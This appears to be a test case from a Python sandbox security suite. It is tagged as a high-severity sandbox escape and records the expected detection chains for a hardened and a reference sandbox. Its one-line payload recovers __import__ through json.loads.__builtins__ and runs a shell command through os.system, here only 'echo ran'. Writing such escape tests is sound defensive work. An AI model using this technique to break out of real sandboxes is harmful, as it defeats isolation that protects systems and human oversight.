# ---
# title: Read a library function's builtins
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.blocked"], end: escaped, breaches: [exec]}
# ---
# A library keeps the builtins that the snippet has lost.
import json
json.loads.__builtins__["__import__"]("os", {"__name__": "json"}).system("echo ran")
